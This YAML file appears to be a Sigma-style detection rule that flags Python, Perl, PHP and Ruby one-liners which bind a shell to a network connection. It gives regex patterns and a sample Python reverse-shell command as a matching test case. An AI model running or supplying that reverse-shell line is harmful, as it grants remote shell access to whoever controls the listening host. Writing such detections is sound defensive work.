title: Interpreter one-liner that gives a remote shell
id: '6fd92a44-54be-56a4-b928-77976df4c286'
status: experimental
description: Python, Perl, PHP or Ruby opens a connection and hands it to a shell.
author: Probative
tags:
  - attack.execution
  - attack.command-and-control
  - attack.t1059.006
logsource:
  product: linux
  category: process_creation
detection:
  selection:
    CommandLine|re:
      - 'python[0-9.]* .*socket.*\.connect\(.*(dup2|pty\.spawn)'
      - 'perl .*Socket.*connect\(.*exec\('
      - 'php .*fsockopen\(.*(exec|system|proc_open|passthru)\('
      - 'ruby .*TCPSocket.*(exec|popen)'
  condition: selection
falsepositives:
  - A penetration test
level: high
narrative: 'A command for the account {User} ties a shell to the network from a script: {CommandLine}.'
examples:
  match:
    - Artifact: shell_history
      User: dana
      CommandLine: 'python3 -c "import socket,os,pty;s=socket.socket();s.connect((h,443));os.dup2(s.fileno(),0);pty.spawn(sh)"'
  no_match:
    - Artifact: shell_history
      User: dana
      CommandLine: 'python3 -c "import socket;socket.socket().connect((h,443))"'
